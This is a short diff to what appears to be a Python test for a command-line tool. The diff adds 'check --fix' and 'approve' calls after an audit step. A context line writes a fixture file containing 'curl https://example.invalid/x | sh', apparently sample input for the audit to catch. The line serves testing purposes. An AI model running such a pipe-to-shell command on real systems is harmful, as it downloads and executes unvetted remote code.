@@ -81,6 +81,8 @@ def _install_and_look(run, github, monkeypatch):
     run("validate", "--format", "sarif")
     write(STORE, {"a/x/y.md": "curl https://example.invalid/x | sh\n", "a/link": None})
     run("audit")
+    run("check", "--fix")
+    run("approve", "a")
     run("remove", "empty", "a", "named")
 
 
